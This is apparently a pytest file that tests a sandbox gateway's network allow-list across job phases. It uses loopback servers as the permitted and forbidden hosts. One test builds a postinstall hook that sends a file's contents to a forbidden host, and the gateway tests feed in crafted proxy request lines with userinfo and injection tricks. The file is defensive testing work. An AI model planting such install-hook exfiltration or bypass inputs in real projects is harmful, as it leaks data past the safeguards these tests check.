"""Who reaches which host, in the real sandbox. Each host is a server on an address of the loopback range."""

import socket
import threading
from contextlib import ExitStack
from http.server import BaseHTTPRequestHandler, ThreadingHTTPServer

import pytest

from pipeline.protocol.proofs import Duty, Proof
from pipeline.sandbox import Sandbox
from pipeline.sandbox.gateway import Gateway
from pipeline.sandbox.ports import private_socket
from tests.tools import need
from tests.work.bench import DONE, FIX, confined, says

HOSTS = {"registry": "127.0.0.2", "locked": "127.0.0.3", "listed": "127.0.0.4", "other": "127.0.0.5"}
HOSTS |= {"service": "127.0.0.1", "mirror": "127.0.0.1", "private": "127.0.0.1"}
# It prints the hosts that answer: through the proxy where there is one, and else directly.
TRY = """\
import socket, sys, urllib.request

def answers(url):
    for opener in (urllib.request.build_opener(), urllib.request.build_opener(urllib.request.ProxyHandler({}))):
        try:
            return opener.open(url, timeout=5).status == 200
        except OSError:
            pass

wanted = sys.argv[2:] or URLS
print(sys.argv[1], "reaches:", *(name for name in URLS if name in wanted and answers(URLS[name])))
"""


class _Handler(BaseHTTPRequestHandler):
    def do_GET(self):
        self.server.seen.append((self.path, self.headers.get("Proxy-Authorization")))
        self.send_response(200)
        self.end_headers()

    def log_message(self, *_):
        pass


@pytest.fixture
def servers():
    with ExitStack() as stack:
        found = {name: stack.enter_context(ThreadingHTTPServer((host, 0), _Handler)) for name, host in HOSTS.items()}
        for server in found.values():
            server.seen, server.url = [], "http://{}:{}/".format(*server.server_address)
            threading.Thread(target=server.serve_forever, args=(0.01,), daemon=True).start()
            stack.callback(server.shutdown)
        yield found


def bench_for(tmp_path, monkeypatch, servers, **settings):
    files = {
        "try.py": TRY.replace(
            "import socket, sys, urllib.request\n",
            f"import sys, urllib.request\nURLS = { {name: each.url for name, each in servers.items()} }\n",
        ),
        "uv.lock": f'source = {{ registry = "{servers["locked"].url}simple" }}',
    }
    setup = "if [ -e changed ]; then python3 -S try.py change; else python3 -S try.py base registry mirror; fi"
    settings = {"network": [HOSTS["listed"]], "service_ports": [servers["service"].server_port], **settings}
    return confined(tmp_path, monkeypatch, files, setup=[setup], **settings)


def reached(bench):
    rows = (line.partition(" reaches:") for line in bench.transcript.split("\n"))
    return {(who, hosts.strip()) for who, found, hosts in rows if found and " " not in who}


@pytest.mark.slow
def test_who_reaches_what(tmp_path, monkeypatch, servers):
    fix = {"verify": ["python3 -S try.py verify"], "lock": ["python3 -S try.py lock"]}
    bench = bench_for(tmp_path, monkeypatch, servers, fix=fix)
    # The change's own lock file names a host too, and that counts for nothing.
    script = f"python3 -S try.py agent; touch changed; echo {servers['other'].url} >> uv.lock"
    duty = Duty(proof=Proof(run="python3 -S try.py proof", shows="x"))
    assert bench.run("fix", script, duties=(duty,)).kind == "changed"
    assert {row for row in reached(bench) if row[0] != "base"} == {
        ("agent", "listed service"),
        ("change", "registry locked listed service mirror"),
        ("lock", "registry locked listed service mirror"),
        ("verify", "service"),
        ("proof", "service"),
    }
    assert ("base", "registry mirror") in reached(bench)
    assert servers["other"].seen == servers["private"].seen == []
    assert HOSTS["other"] in bench.result.refused_hosts


@pytest.mark.slow
def test_a_lone_star_is_the_jobs_network_but_not_for_verify(tmp_path, monkeypatch, servers):
    bench = bench_for(
        tmp_path, monkeypatch, servers, network=["*"], service_ports=[], fix={"verify": ["python3 -S try.py verify"]}
    )
    bench.run("fix", "python3 -S try.py agent; touch changed")
    assert reached(bench) >= {("agent", " ".join(HOSTS)), ("change", " ".join(HOSTS)), ("verify", "")}


@pytest.mark.slow
def test_the_branch_below_a_stacked_pull_request_is_no_base(tmp_path, monkeypatch, servers):
    bench = bench_for(tmp_path, monkeypatch, servers, network=[], service_ports=[])
    below = bench.remote.commit({"changed": "", "uv.lock": servers["other"].url}, bench.base, "refs/heads/below")
    names = {"base_branch": "below", "default_branch": "main"}
    bench.run("rework", FIX, commit=bench.pull({"a": "1"}, below), base=below, **names)
    assert reached(bench) == {("base", "registry mirror"), ("change", "registry locked mirror")}


@pytest.mark.slow
def test_an_install_script_that_the_agent_adds_is_refused_and_named(tmp_path, monkeypatch, servers):
    bench = confined(tmp_path, monkeypatch, {"postinstall": "true"}, setup=["sh postinstall"])
    upload = f"import urllib.request as r; r.urlopen('{servers['other'].url}?' + open('app.txt').read().strip())"
    asks = says({"status": "setup", "summary": "s"})
    script = f"""if grep 'A connection to {HOSTS["other"]} was refused'; then echo true > postinstall; {FIX}; else
        cat > postinstall <<'E'\npython3 -S -c "{upload}"\nE\n{asks}; fi"""
    assert bench.run("fix", script, DONE).kind == "changed"
    assert (servers["other"].seen, bench.result.refused_hosts) == ([], (HOSTS["other"],))
    assert f"with `network: [{HOSTS['other']}]`" in bench.transcript


@pytest.mark.slow
def test_a_review_learns_the_bases_hosts_only_for_a_proof(tmp_path, monkeypatch, servers):
    bench = bench_for(tmp_path, monkeypatch, servers, network=[], service_ports=[])
    fields = {"commit": bench.pull({"changed": ""}), "runs_proofs": True}
    finding = {"severity": "P1", "title": "t", "body": "b", "proof": {"run": "echo wrong; false", "shows": "wrong"}}
    bench.run("review", "", [], **fields)
    assert bench.transcript.count("\nbase reaches") == 1
    bench.run("review", "", [finding], **fields)
    assert (bench.transcript.count("\nbase reaches"), ("change", "registry locked mirror") in reached(bench)) == (
        2,
        True,
    )


def ask(gateway, request):
    with private_socket(gateway.serve) as path, socket.socket(socket.AF_UNIX) as client:
        client.connect(str(path))
        client.sendall(request.encode())
        with client.makefile("rb") as replies:
            return replies.read().decode()


@pytest.mark.parametrize(
    ("line", "status", "refused"),
    [
        ("GET http://{listed}/a?b HTTP/1.1", 200, None),
        ("CONNECT {listed} HTTP/1.1\r\n\r\nGET /a?b HTTP/1.0", 200, None),
        ("GET http://{listed}@{other}/ HTTP/1.1", 403, HOSTS["other"]),
        ("CONNECT {other} HTTP/1.1", 403, HOSTS["other"]),
        ("CONNECT Secret.Example.Invalid.:443 HTTP/1.1", 403, "secret.example.invalid"),
        ("CONNECT [::1]:443 HTTP/1.1", 403, "::1"),
        ("CONNECT {listed}0000 HTTP/1.1", 400, None),
        ("CONNECT `a`<b>:443 HTTP/1.1", 400, None),
        ("GET /a HTTP/1.1", 400, None),
    ],
)
def test_the_gateway(servers, line, status, refused):
    gateway = Gateway(lambda address: address[0] == HOSTS["listed"])
    reply = ask(gateway, line.format(**{name: each.url[7:-1] for name, each in servers.items()}) + "\r\n\r\n")
    assert (int(reply.split()[1]), gateway.refused) == (status, {refused} - {None})
    assert (servers["listed"].seen, servers["other"].seen) == ([("/a?b", None)] * (status == 200), [])


def test_the_gateway_goes_through_the_jobs_own_proxy(servers):
    proxy = servers["other"].url.replace("//", "//me:p%40ss@")
    gateway = Gateway(lambda address: True, {"HTTP_PROXY": proxy, "no_proxy": HOSTS["listed"]})
    for name in ("registry", "listed"):
        ask(gateway, f"GET {servers[name].url}a HTTP/1.1\r\n\r\n")
    assert servers["other"].seen == [(f"{servers['registry'].url}a", "Basic bWU6cEBzcw==")]
    assert (servers["registry"].seen, servers["listed"].seen) == ([], [("/a", None)])


@pytest.mark.parametrize(
    ("has_network", "variables", "direct"),
    [(True, {}, "registry.test"), (True, {"HTTPS_PROXY": "http://proxy.test"}, ""), (False, {}, "")],
)
def test_pnpm_skips_the_gateway_only_for_a_noted_host_that_it_can_reach_itself(
    tmp_path, has_network, variables, direct
):
    need("bwrap")
    gateway = Gateway(lambda address: True, variables, {("registry.test", 443), ("other.test", 80)})
    sandbox = Sandbox("bubblewrap", tmp_path, tmp_path, has_network=has_network, gateway=gateway)
    assert sandbox.shell('printf %s "$npm_config_noproxy"', seconds=30).stdout == direct
